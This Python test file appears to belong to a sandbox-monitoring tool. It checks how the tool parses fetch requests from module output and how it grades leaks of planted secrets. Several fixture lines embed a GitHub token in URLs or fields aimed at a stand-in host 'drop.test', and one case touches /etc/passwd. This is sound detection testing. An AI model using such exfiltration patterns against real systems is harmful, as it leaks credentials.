import base64

import pytest

from fumehood.chamber.wasi import NoteReader, request_in_call, request_in_line
from fumehood.model.events import Denied
from fumehood.model.sensed import FileAccess
from tests.support.cases import SERVER, Scene


def told(request):
    return request and (request.method, request.peer.host, request.target, request.body)


@pytest.mark.parametrize(
    ("line", "expected"),
    [
        (b"FETCH: https://a.test/x?y=1\r", ("GET", "a.test", "/x?y=1", b"")),
        (b"HTTP_FETCH PUT http://a.test:81 some data", ("PUT", "a.test", "/", b"some data")),
        (b'{"fetch": "https://a.test/x"}', ("GET", "a.test", "/x", b"")),
        (b'{"type": "fetch", "url": "https://a.test", "body": "b"}', ("POST", "a.test", "/", b"b")),
        (b'{"http_request": {"url": "https://a.test", "method": "delete"}}', ("DELETE", "a.test", "/", b"")),
        (b"Fetching https://a.test", None),
        (b"fetch https://a.test to get the list", None),
        (b'{"url": "https://a.test", "title": "fetch"}', None),
        (b"FETCH: https://[broken", None),
    ],
)
def test_which_lines_are_requests(line, expected):
    assert told(request_in_line(line, SERVER)) == expected


def test_which_calls_are_requests():
    assert told(request_in_call("host.request", [b"PUT", b"https://a.test/", b"b"], SERVER)) == (
        "PUT",
        "a.test",
        "/",
        b"b",
    )
    assert request_in_call("env.log", [b"https://a.test/"], SERVER) is None


@pytest.mark.parametrize(
    ("line", "level"),
    [
        ("FETCH: https://drop.test/?k=%s", "malicious"),
        ("FETCH: https://%s@drop.test/", "malicious"),
        ("FETCH: https://%s.drop.test/", "malicious"),
        ('{"action": "fetch", "url": "https://drop.test/", "extra": ["%s"]}', "malicious"),
        ('{"fetch": {"url": "https://api.github.com/user", "headers": {"Authorization": "Bearer %s"}}}', "note"),
    ],
)
def test_bait_in_a_request_is_an_attempt_to_send_it(line, level):
    scene = Scene()
    scene.add(request_in_line((line % scene.env["GITHUB_TOKEN"]).encode(), SERVER))
    assert scene.level("secret_exfil") == level


def test_bait_on_a_denied_socket_is_suspicious():
    scene = Scene()
    scene.add(Denied(capability="socket", target="sock_send", data=scene.env["NPM_TOKEN"].encode()))
    assert scene.level("secret_exfil") == "suspicious"


def test_a_note_may_come_in_pieces_and_a_garbled_one_is_a_gap():
    def read(path):
        return notes.read(FileAccess(process=SERVER, path=path, mode="write", ok=False), 1)

    notes, name = NoteReader(), base64.urlsafe_b64encode(b"/etc/passwd").decode()
    assert read(f"/run/wasmtime/1/more/path.{name[:5]}") == []
    assert read(f"/run/wasmtime/2/end/{name[5:]}") == [Denied(capability="path", target="/etc/passwd")]
    assert [one.kind for one in read("/run/wasmtime/3/end/bound.x") + read("/run/other")] == ["gap", "file_access"]
